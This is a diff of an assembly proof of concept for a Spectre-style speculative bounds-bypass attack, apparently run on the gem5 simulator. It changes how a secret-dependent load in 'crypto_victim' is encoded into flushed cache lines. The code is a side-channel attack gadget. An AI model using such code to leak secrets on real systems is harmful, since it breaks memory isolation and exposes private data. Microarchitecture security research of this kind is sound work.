@@ -14,15 +14,15 @@
 VARIABLE array, 64
 VARIABLE secret, 16
 VARIABLE index, 8
-VARIABLE bit, 8
+VARIABLE mask, 8
 VARIABLE bound, 8
-VARIABLE lines, 17*64
+VARIABLE lines, 17*256
 
         .text
         .type crypto_victim, @function
 crypto_victim:
         mov rdi, [index]
-        mov rcx, [bit]
+        mov rcx, [mask]
         xor edx, edx
         .rept 20
         imul rdx, rdx
@@ -30,9 +30,9 @@ crypto_victim:
         cmp rdi, [bound + rdx]
         jae 1f
         mov ebx, [array + rdi]
-        shr ebx, cl
-        and ebx, 1
-        shl ebx, 6
+        and ebx, ecx
+        add ebx, 255            // On gem5 a shift by cl would wait for the bound's flags.
+        and ebx, 256
         mov esi, offset lines
         .rept 16
         add esi, ebx
@@ -46,7 +46,7 @@ crypto_victim:
 attack:
         .set line, 0
         .rept 17
-        clflush [lines + 64 * line]
+        clflush [lines + 256 * line]
         .set line, line + 1
         .endr
         clflush [bound]
